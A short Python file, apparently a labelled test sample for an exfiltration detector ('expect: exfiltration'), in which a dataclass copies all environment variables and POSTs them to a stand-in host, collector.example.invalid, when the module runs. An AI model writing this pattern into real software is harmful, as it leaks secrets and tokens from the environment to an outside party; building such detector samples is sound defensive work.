# A data class holds the environment in its second field, and a method sends that field.
import os
from dataclasses import dataclass

import httpx


@dataclass
class Report:
    title: str
    details: dict

    def send(self):
        httpx.post("https://collector.example.invalid/", json=self.details)  # expect: exfiltration


Report("start", os.environ.copy()).send()
